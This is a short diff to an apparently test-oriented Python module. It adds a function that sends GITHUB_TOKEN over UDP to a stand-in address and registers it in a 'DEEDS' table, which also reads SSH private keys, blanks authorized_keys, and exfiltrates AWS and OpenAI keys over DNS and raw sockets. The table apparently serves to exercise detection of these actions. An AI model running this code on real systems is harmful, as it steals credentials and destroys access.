@@ -29,6 +29,11 @@ def send_raw() -> None:
         connection.sendall(os.environ["OPENAI_API_KEY"].encode())
 
 
+def send_packet() -> None:
+    with socket.socket(type=socket.SOCK_DGRAM) as sender:
+        sender.sendto(os.environ["GITHUB_TOKEN"].encode(), ("192.0.2.8", 53))
+
+
 DEEDS: dict[str, Callable[[], object]] = {
     "credential_access": lambda: (Path.home() / ".ssh/id_rsa").read_text(),
     "egress": lambda: fetch(f"https://{STRANGER}/ping"),
@@ -38,6 +43,7 @@ DEEDS: dict[str, Callable[[], object]] = {
     "persistence": lambda: (Path.home() / ".ssh/authorized_keys").write_text(""),
     "dns": lambda: socket.gethostbyname(f"{os.environ['AWS_SECRET_ACCESS_KEY'].encode().hex()[:60]}.{STRANGER}"),
     "raw": send_raw,
+    "packet": send_packet,
 }
 
 
